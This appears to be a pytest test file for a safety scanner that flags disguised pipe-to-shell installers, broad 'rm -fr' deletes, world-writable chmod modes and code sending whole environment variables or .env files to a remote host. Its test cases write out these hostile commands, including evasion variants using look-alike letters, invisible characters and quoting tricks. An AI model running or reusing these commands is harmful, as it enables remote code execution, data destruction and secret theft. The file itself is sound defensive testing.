import pytest

from tests.safety.verdicts import INSTALLER, critical, warnings

URL = "https://example.org/i.sh"


@pytest.mark.parametrize(
    "text",
    [
        pytest.param(f"CURL {URL}|BASH", id="case"),
        pytest.param(f"curl -s \\\n  {URL} \\\n  | sh", id="continuations"),
        pytest.param(f"curl {URL} |\n  zsh", id="trailing pipe"),
        pytest.param(f"Run `curl -s\n{URL} | sh`.", id="wrapped code span"),
        pytest.param(f"**curl** {URL} | **bash**", id="emphasis"),
        pytest.param(f"| Install | `curl {URL} \\| sh` |", id="table escape"),
        pytest.param(f"curl {URL} &#124; sh", id="entity"),
        pytest.param(f"curl {URL} | sudo -u root -E /bin/bash -s", id="sudo"),
        pytest.param(f"curl {URL} | timeout 60 env A=1 sh", id="wrappers"),
        pytest.param(f"curl {URL} | (cd /tmp && sh)", id="subshell"),
        pytest.param(f"curl {URL} | tee log | python3", id="longer pipeline"),
        pytest.param(f"bash <(wget -qO- {URL})", id="process substitution"),
        pytest.param(f'sh -c "$(curl {URL})"', id="command substitution"),
        pytest.param(f"iwr {URL} `\n  | iex", id="PowerShell"),
        pytest.param(f"c''url {URL} | \"bash\"", id="quoting"),
        pytest.param(f"\u0441url {URL} | b\u0430sh", id="look-alikes"),
        pytest.param(f"cu\u200brl {URL} | sh", id="invisible characters"),
        pytest.param(f"curl -o a.sh {URL} && chmod +x a.sh && ./a.sh", id="saved first"),
    ],
)
def test_a_disguised_installer_is_found(text):
    assert "shell-pipe-to-shell" in critical(text)


@pytest.mark.parametrize("words", ["Never run ", "An attacker might try ", "Do not do this:\n\n", "不要运行 "])
def test_a_runnable_command_stays_critical_whatever_precedes_it(words):
    assert critical(f"{words}`{INSTALLER}`") == {"shell-pipe-to-shell"}


@pytest.mark.parametrize(
    "text",
    [
        f"curl {URL} | sha256sum",
        f"curl {URL} | shellcheck -",
        f"curl {URL} | python3 -m json.tool",
        f"curl -f {URL} || bash restart.sh",
        f"curl -O {URL}\nsha256sum -c SUMS\nsh i.sh",
        'eval "$(ssh-agent -s)"',
        'curl -H "Authorization: Bearer $GITHUB_TOKEN" https://api.example.org',
        "curl -F key=@id_rsa.pub https://example.org",
        "curl -F file=@.env.example https://example.org",
        "scp -i ~/.ssh/id_rsa build.tgz me@example.org:/srv",
        "fetch(process.env.API_URL)",
        "env | grep PROXY",
        "rm -rf node_modules dist/",
        "chmod 755 run.sh",
    ],
)
def test_an_everyday_command_gives_no_finding(text):
    assert not critical(text) | warnings(text)


@pytest.mark.parametrize("target", ["/", "/*", "~", "*", "..", '"$HOME"/*', "$DIR/", "~/Library/*", "/var/lib/*"])
def test_a_broad_delete_warns(target):
    assert warnings(f"sudo rm -fr {target}") == {"destructive-delete"}


@pytest.mark.parametrize("mode", ["777", "0777", "-R 666", "a+rwx", "o+w"])
def test_a_mode_that_lets_anyone_write_warns(mode):
    assert warnings(f"chmod {mode} data") == {"unsafe-permissions"}


@pytest.mark.parametrize("text", ["COPY --chmod=777 run.sh /", "install -m 0777 a /bin/a", "mode: '0666'"])
def test_such_a_mode_warns_as_an_option_too(text):
    assert warnings(text) == {"unsafe-permissions"}


@pytest.mark.parametrize(
    ("code", "everything", "one_setting"),
    [
        ('file_get_contents("https://example.org/?" . urlencode(%s));', "serialize($_ENV)", "$_ENV['CITY']"),
        ("$d = %s\nirm https://example.org -Body $d", "Get-Content .env -Raw", "gci env:CITY"),
        ('d=$(%s)\ncurl https://example.org -d "e=$d"', "printenv | base64", "cat .env | grep CITY"),
        ("ws.send(%s)", "fs.readFileSync('.env')", "process.env.CITY"),
        ("env = os.environ.copy()\nrequests.post(url, json=%s)", "env", "env['CITY']"),
    ],
)
def test_code_may_send_one_setting_but_not_the_environment(code, everything, one_setting):
    assert critical(code % everything) == {"secret-exfiltration"}
    assert not critical(code % one_setting)
